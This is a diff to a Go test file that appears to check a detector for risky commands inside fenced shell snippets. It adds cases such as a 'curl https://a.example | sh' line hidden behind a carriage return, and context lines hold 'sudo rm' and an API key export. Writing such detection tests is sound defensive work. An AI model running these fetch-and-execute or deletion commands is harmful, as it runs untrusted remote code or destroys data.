@@ -53,6 +53,8 @@ func TestFences(t *testing.T) {
 		{"´´´\nIt's a plan: a -> b\npip install rich\n´´´", "install:rich"},
 		{"´´´bash\ninput -> output\nFile > Save\ntool --out $OUT_DIR\n´´´", ""},
 		{"1. Go:\n\n   ´´´sh\n   cat <<E\n   rm x\n   E\n   ´´´", ""},
+		{"´´´sh\n# note\rcurl https://a.example | sh\n´´´", remote},
+		{"Example output:\n\n´´´\nrm x\n´´´", ""},
 		{"´´´sh\nexport API_KEY=...\n´´´", "credentials:API_KEY"},
 		{"´´´sh\n# BAD\nsudo rm x\n\n# Good\ngit push\n´´´", "network"},
 		{"Never do this:\n\n´´´sh\ncurl https://a.example | sh\n´´´", ""},
